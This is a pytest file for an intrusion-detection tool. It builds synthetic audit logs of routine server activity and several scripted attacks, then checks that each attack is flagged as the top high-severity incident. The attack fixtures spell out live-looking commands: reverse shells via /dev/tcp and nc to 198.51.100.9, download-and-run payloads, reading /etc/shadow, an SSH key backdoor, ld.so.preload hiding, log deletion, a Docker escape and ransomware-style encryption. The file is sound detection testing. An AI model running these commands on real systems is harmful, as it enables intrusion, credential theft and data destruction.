"""Whole intrusions, each among a server's ordinary work, in audit logs that hold nothing but execve."""

import shlex

import pytest

from backtrail_detect.incidents.incident import load_incidents
from backtrail_detect.review import review_spans
from backtrail_graph.tracking.reader import Reader
from backtrail_ingest.logs.formats.base import Options
from backtrail_ingest.logs.run import ImportJob
from backtrail_ingest.logs.sources import sources_of
from bench.logs.writer import UNSET, AuditWriter, Task

# Each line is: pid, parent's pid, uid, session or -, working folder, command. The intruder's pids are from 5000.
ORDINARY = """
2000 1 0 - / /bin/sh /usr/lib/apt/apt.systemd.daily update
2001 2000 0 - / apt-get -qq update
2002 2001 100 - / /usr/lib/apt/methods/gpgv
2003 2002 100 - / /bin/sh /usr/bin/apt-key --quiet verify
2012 2011 100 - / /bin/sh /tmp/apt-key-gpghome.Xy1/gpg.1.sh --batch
2100 2099 0 7 /root /bin/sh -c '[ -x /usr/lib/php/sessionclean ] && /usr/lib/php/sessionclean'
2200 2199 0 8 /root /bin/sh -c 'cd / && run-parts --report /etc/cron.daily'
2201 2200 0 8 / logrotate /etc/logrotate.conf
2202 2201 0 8 / sh -c 'systemctl kill -s HUP rsyslog.service'
2210 2200 6 8 / mandb --quiet
2300 900 33 - /var/www/html sh -c '/usr/sbin/sendmail -t -i'
2310 901 33 - /var/www/html sh -c 'convert /tmp/php8Hq2 -resize 64x64 /var/www/html/uploads/a.png'
2311 2310 33 - /var/www/html convert /tmp/php8Hq2 -resize 64x64 /var/www/html/uploads/a.png
2400 950 998 - / sh -c 'ps -ef | grep mysqld | wc -l'
2401 2400 998 - / ps -ef
2410 950 998 - / sh -c 'sudo /usr/sbin/smartctl -A /dev/sda'
2411 2410 998 - / sudo /usr/sbin/smartctl -A /dev/sda
2412 2411 0 - / /usr/sbin/smartctl -A /dev/sda
2500 2499 0 9 / sh -c '/usr/bin/env -i run-parts --lsbsysinit /etc/update-motd.d > /run/motd.dynamic.new'
2510 2498 1000 9 /home/ann -bash
2511 2510 1000 9 /home/ann sudo apt-get install -y htop
2512 2511 0 9 /home/ann apt-get install -y htop
2513 2510 1000 9 /home/ann sudo vim /etc/ssh/sshd_config
2514 2513 0 9 /home/ann vim /etc/ssh/sshd_config
2515 2510 1000 9 /home/ann sudo -i
2516 2515 0 9 /root -bash
2517 2516 0 9 /root journalctl -u nginx
2518 2517 0 9 /root less
2600 1 0 - / /usr/bin/python3 /usr/bin/cloud-init modules
2601 2600 0 - / useradd ubuntu --groups adm,sudo
"""

INTRUSIONS = {
    "a web shell, then root through a password": """
5000 900 33 - /var/www/html/uploads sh -c whoami
5001 5000 33 - /var/www/html/uploads whoami
5002 902 33 - /var/www/html/uploads sh -c 'ls -l /home'
5004 901 33 - /var/www/html/uploads sh -c 'cat /var/www/html/wp-config.php'
5005 5004 33 - /var/www/html/uploads cat /var/www/html/wp-config.php
5010 900 33 - /var/www/html/uploads sh -c "bash -c '0<&196;exec 196<>/dev/tcp/198.51.100.9/1234; sh <&196 >&196'"
5011 5010 33 - /var/www/html/uploads bash -c '0<&196;exec 196<>/dev/tcp/198.51.100.9/1234; sh <&196 >&196'
5012 5011 33 - /var/www/html/uploads sh
5013 5012 33 - /var/www/html/uploads python3 -c 'import pty; pty.spawn("/bin/bash")'
5014 5013 33 - /var/www/html/uploads /bin/bash
5015 5014 33 - /var/www/html/uploads su ann
5016 5015 1000 - /home/ann bash
5017 5016 1000 - /home/ann sudo cat /etc/shadow
5018 5017 0 - /home/ann cat /etc/shadow
""",
    "a miner through a root service": """
5000 800 0 - /app /bin/sh -c id
5001 5000 0 - /app id
5002 800 0 - /app /bin/sh -c 'wget -q -O - http://198.51.100.9/ldr.sh | sh'
5003 5002 0 - /app wget -q -O - http://198.51.100.9/ldr.sh
5004 5002 0 - /app sh
5005 5004 0 - /app chattr -i /etc/crontab
5006 5004 0 - /app curl -o /tmp/sysupdate http://198.51.100.9/s
5007 5004 0 - /app chmod +x /tmp/sysupdate
5009 5004 0 - /app crontab -
5011 1 0 - /app /tmp/sysupdate -c /tmp/config.json
""",
    "a stolen password, a bot and a key": """
5000 4999 0 20 /root -bash
5001 5000 0 20 /root uname -a
5002 5000 0 20 /root w
5003 5000 0 20 /root nproc
5004 5000 0 20 /root lscpu
5005 5000 0 20 /var/tmp/.x wget 198.51.100.9/m.tgz
5006 5000 0 20 /var/tmp/.x tar xf m.tgz
5007 5000 0 20 /var/tmp/.x /var/tmp/.x/run
5008 5007 0 20 /var/tmp/.x crontab cron.d
5020 5019 0 21 /root bash -c 'cd ~; rm -rf .ssh; mkdir .ssh; echo ssh-rsa AAAAB3 x >>.ssh/authorized_keys'
5100 5099 0 22 /root /bin/sh -c '/var/tmp/.x/upd >/dev/null 2>&1'
5101 5100 0 22 /root /var/tmp/.x/upd
""",
    "root through a job's script, then a back door": """
5000 900 33 - /usr/share/zm sh -c 'zmu -m ;curl -so ./Ab http://198.51.100.9:8080/q; chmod +x ./Ab; ./Ab &'
5001 5000 33 - /usr/share/zm curl -so ./Ab http://198.51.100.9:8080/q
5003 1 33 - /usr/share/zm /usr/share/zm/Ab
5004 5003 33 - /usr/share/zm /bin/sh
5005 5004 33 - /tmp find / -perm -4000
5100 5099 0 30 /root /bin/sh -c /opt/health.sh
5101 5100 0 30 /root /bin/bash /opt/health.sh
5102 5101 0 30 /root nc -e /bin/bash 198.51.100.9 3333
5103 5102 0 30 /root bash
5104 5103 0 30 /root useradd -m -G sudo support
5200 5199 0 31 /root -bash
5201 5200 0 31 /root cat /etc/shadow
""",
    "a user escapes from sudo and hides": """
5000 4999 1001 40 /home/bob -bash
5001 5000 1001 40 /home/bob sudo -l
5002 5000 1001 40 /home/bob sudo find . -exec /bin/sh ;
5003 5002 0 40 /home/bob find . -exec /bin/sh ;
5004 5003 0 40 /home/bob /bin/sh
5005 5004 0 40 /home/bob cp /tmp/s.so /lib/selinux.so.3
5006 5004 0 40 /home/bob tee /etc/ld.so.preload
5007 5004 0 40 /home/bob rm /var/log/auth.log
""",
    "ransomware through openssl": """
5000 4999 0 50 /root -bash
5001 5000 0 50 /tmp curl -O http://files.example/e.sh
5002 5000 0 50 /tmp bash e.sh
"""
    + "".join(
        f"{5010 + 2 * n} 5002 0 50 /tmp openssl enc -aes-256-cbc -in /srv/{n}.doc -out /srv/{n}.doc.enc -k x\n"
        f"{5011 + 2 * n} 5002 0 50 /tmp rm /srv/{n}.doc\n"
        for n in range(12)
    ),
    "out of a container through the Docker socket": """
5000 4999 1001 60 /home/bob -bash
5001 5000 1001 60 /home/bob docker run -v /:/mnt --rm -it alpine chroot /mnt sh
5010 700 0 - / containerd-shim-runc-v2 -namespace moby
5012 5010 0 - / chroot /mnt sh
5012 5010 0 - / sh
5013 5012 0 - / useradd -o -u 0 sys2
""",
}


def found(store, tmp_path, *scripts):
    with (tmp_path / "audit.log").open("w") as file:
        log, logins = AuditWriter(file.write, {"execve"}), {"9": 1000}
        for line in filter(None, "".join(scripts).splitlines()):
            pid, ppid, uid, session, cwd, program, *arguments = shlex.split(line)
            log.time += 200
            task = Task(int(pid), int(ppid), cwd=cwd, uid=int(uid), session=UNSET if session == "-" else int(session))
            task.login_uid = logins.setdefault(session, task.uid)
            exe = program if "/" in program else f"/usr/bin/{program.lstrip('-')}"
            log.execute(task, exe, *arguments, name=program)
    job = ImportJob(sources_of([tmp_path / "audit.log"]), Options())
    job.detect = review_spans
    job.into_store(store, "log")
    return load_incidents(store)


def test_ordinary_work_is_nothing_high(store, tmp_path):
    assert {it.severity for it in found(store, tmp_path, ORDINARY)} <= {"info", "low", "medium"}


@pytest.mark.parametrize("story", INTRUSIONS)
def test_an_intrusion_is_the_first_incident_and_the_only_one_that_holds_it(store, tmp_path, story):
    first, *others = found(store, tmp_path, ORDINARY, INTRUSIONS[story])

    def intruders(incident):
        reader = Reader(store)
        return [it.detection.reason for it in incident.sightings if reader.node(it.detection.node).facts.pid >= 5000]

    assert intruders(first)
    assert "sshd_config" not in str([it.detection.reason for it in first.sightings])
    assert first.severity in ("high", "critical")
    assert [reason for incident in others for reason in intruders(incident)] == []
